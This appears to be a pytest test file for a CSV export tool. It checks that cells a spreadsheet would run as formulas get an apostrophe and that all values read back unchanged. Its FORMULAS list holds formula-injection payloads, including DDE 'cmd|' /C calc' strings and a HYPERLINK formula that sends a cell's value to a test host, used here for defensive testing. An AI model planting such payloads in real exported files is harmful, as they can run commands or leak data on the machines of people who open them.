"""Cells of a CSV file that a spreadsheet would run."""

import csv
import random

import pytest

from besom.core.model.definitions.target import Target
from besom.core.model.lines import as_line, rows_of
from besom.core.targets.csv.reading import read_header, read_rows
from besom.core.targets.csv.writing import new_header, to_csv
from support.besom import load

FORMULAS = [
    "=1+1",
    '=HYPERLINK("http://example.test/?"&A1,"x")',
    "@SUM(A1)",
    "+cmd|' /C calc'!A0",
    "-2+3+cmd|' /C calc'!A0",
    "-A1",
    "- item",
    "-",
    "-1\n=2",
    "\t=1",
    "\r=1",
    " =1",
    "'=1",
    "''+a",
]
HARMLESS = [
    *("-1", "+1.5", "-1,5", "-.5", "-1e-07", "-Infinity", "-01:30:00"),
    *("+31 (0)20 123-4567", "+1.555.123.4567 ext. 12"),
    *("'tis", "'", "'-1", "a=b", "a@example.test", "it's =", "\\t=1"),
]


def write(path, names, rows, **keys):
    target = Target(name="drop", url=f"csv:///{path.parent}", **keys)
    header = new_header(path, target, names)
    path.write_bytes(header.raw + to_csv(b"".join(map(as_line, rows)), names, header))
    return target


def cells(path):
    with path.open(newline="") as file:
        return list(csv.reader(file))


def read(path, target):
    header = read_header(path, target)
    return [list(header.names), *map(list, rows_of(read_rows(path, header)))]


@pytest.mark.parametrize("formulas", ["escape", "keep"])
def test_only_formulas_get_an_apostrophe_and_all_is_read_back(tmp_path, formulas):
    path, mark = tmp_path / "t.csv", "'" if formulas == "escape" else ""
    names, rows = ["=a", "'b"], [[value, value] for value in FORMULAS + HARMLESS]
    target = write(path, names, rows, formulas=formulas)
    assert cells(path) == [
        [f"{mark}=a", "'b"],
        *([mark + value] * 2 for value in FORMULAS),
        *([value] * 2 for value in HARMLESS),
    ]
    assert read(path, target) == [names, *rows]


@pytest.mark.parametrize("separator", [",", "tab", "'", "-", "="])
def test_random_text_makes_the_round_trip(tmp_path, separator):
    chance = random.Random(1)
    rows = [
        ["".join(chance.choices("''=@+-1e.t \t\n\\\",", k=chance.randrange(5))) for _ in "ab"]
        for _ in range(3000)
    ]
    target = write(tmp_path / "t.csv", ["a", "b"], rows, separator=separator)
    assert read(tmp_path / "t.csv", target)[1:] == rows


def test_a_load_writes_no_live_formula_and_reads_the_value_back(besom, db, tmp_path):
    db.run(
        """CREATE TABLE t (id int PRIMARY KEY, name varchar(20));
        CREATE TABLE back (id int PRIMARY KEY, name varchar(20));
        INSERT INTO t VALUES (-1, '=1+1'), (2, '''=1'), (3, '+31 20 1234567')"""
    )
    (tmp_path / "drop").mkdir()
    besom.define(
        db,
        load("t.csv", ("db", "t"), target="drop", name="out"),
        load("back", ("drop", "t.csv"), name="in"),
        targets=[{"name": "drop", "url": f"csv:///{tmp_path / 'drop'}"}],
    )
    besom.run_all()
    assert cells(tmp_path / "drop" / "t.csv")[1:] == [
        ["-1", "'=1+1"],
        ["2", "''=1"],
        ["3", "+31 20 1234567"],
    ]
    assert db.rows("SELECT * FROM back ORDER BY 1") == db.rows("SELECT * FROM t ORDER BY 1")
